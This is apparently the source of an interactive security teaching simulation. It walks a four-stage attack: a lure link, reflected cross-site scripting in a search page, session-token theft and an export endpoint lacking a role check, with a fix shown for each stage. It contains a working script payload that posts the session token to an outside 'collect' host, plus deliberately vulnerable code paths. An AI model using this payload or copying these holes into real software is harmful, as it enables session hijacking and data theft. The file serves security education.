import type { Toy, ToyContext, ToyReply, ToyRequest, ToyRun } from '../kit/toy';
import { chain, isFixed, pass, stop } from './chain';
import { STAGES } from './stages';

const ROLE: string = 'sales';
const SCRIPT_RAN = "Script: it ran in the database's own page";

// #region attack
// The search words carry a script, which posts the page's session token.
const payload = ({ url }: ToyContext): string => `renewals<script>
onload = () => fetch('${url('outsider', '/collect')}', {
  method: 'POST',
  mode: 'no-cors',
  body: document.querySelector('meta[name=session]').content,
}).catch(() => {}).then(() => dispatchEvent(new Event('sent')));
</script>`;
// #endregion

function followLink({ run, url, origin, host }: ToyRequest): ToyReply {
  const link = url('outsider', '/renewals');
  chain(run).progress = { passed: 0 };
  // #region fixed
  // Lure: the mail service forwards only to sites that the company knows.
  const known = [origin('victim')];
  const refused = isFixed(run, 'lure') && !known.includes(new URL(link).origin);
  // #endregion
  if (!refused) return { redirect: link };
  stop(run, 'lure', `The mail service's link check refused ${host('outsider')}.`);
  return { page: 'link-refused', status: 403, slots: { host: host('outsider') } };
}

function search({ run, query }: ToyRequest): ToyReply {
  const text = query.get('q') ?? '';
  // #region vulnerable
  // Script: unless that stage is fixed, the search words go into the page as markup.
  const markup = { raw: text };
  // #endregion
  // #region fixed
  // Script: the words are escaped. Session: the page may send data only to its own site.
  const words = isFixed(run, 'script') ? text : markup;
  const policy = isFixed(run, 'session') ? "connect-src 'self'; img-src 'self'" : undefined;
  // #endregion
  return { page: 'search', slots: { words, session: chain(run).session }, policy };
}

function exportCustomers(run: ToyRun, token: string): string[] | 401 | 403 {
  // #region vulnerable
  // Export: any session will do, since only managers are shown the button.
  if (token !== chain(run).session) return 401;
  // #endregion
  // #region fixed
  // Export: the server checks the role itself.
  if (isFixed(run, 'export') && ROLE !== 'manager') return 403;
  // #endregion
  return ['Alder & Finch', 'Corran Mills', `Pellow Marine (contract ${run.marker})`];
}

function replay({ run, body, host }: ToyRequest): void {
  const customers = exportCustomers(run, body);
  if (customers === 401) return;
  pass(run, 'script', SCRIPT_RAN);
  pass(run, 'session', `Session: the token ${body} arrived`);
  if (customers === 403)
    return stop(run, 'export', 'The stolen session worked, but its role may not export.');
  pass(run, 'export', 'Export: the database accepted the token');
  run.log(customers.join(', '), 'loot');
  run.observe({
    kind: 'exposed',
    text: `All four stages happened, and ${host('outsider')} exported the customer list with ${run.marker} in it.`,
  });
}

export const toy: Toy = {
  entry({ run, url }) {
    run.log('Message sent: “Three renewals are overdue”');
    return url('victim', '/mail');
  },
  moves: {
    follow: {
      ask: 'Follow the link in the message. With the defence on, first choose the stage to fix.',
    },
  },
  sites: {
    victim: {
      'GET /mail': ({ run, url }) => ({
        page: 'mail',
        slots: { link: url('victim', '/link'), fixed: chain(run).fixed ?? '' },
      }),
      'GET /link': followLink,
      'GET /search': search,
      'GET /progress': ({ run }) => ({ json: chain(run).progress }),
      'POST /fix': ({ run, body }) => {
        const stage = STAGES.find((name) => name === body);
        if (run.defence && stage) chain(run).fixed = stage;
      },
      'POST /signal/shown-as-text': ({ run }) =>
        stop(run, 'script', 'The search words were escaped, and shown as text.'),
      'POST /signal/violation': ({ run }) => {
        pass(run, 'script', SCRIPT_RAN);
        stop(run, 'session', 'A Content Security Policy kept the token from being sent.');
      },
      'POST /signal/sent': ({ run }) => {
        pass(run, 'script', SCRIPT_RAN);
        const { progress } = chain(run);
        if (progress.passed === STAGES.indexOf('session'))
          progress.stopped ??= 'The token never reached the outsider.';
        run.observe({
          kind: 'attempted',
          text: 'At stage 3 of 4, the script tried to send the session token.',
        });
      },
    },
    outsider: {
      'GET /renewals': (request) => {
        pass(request.run, 'lure', 'Lure: the victim followed the link');
        return {
          redirect: request.url('victim', `/search?q=${encodeURIComponent(payload(request))}`),
        };
      },
      'POST /collect': replay,
    },
  },
};
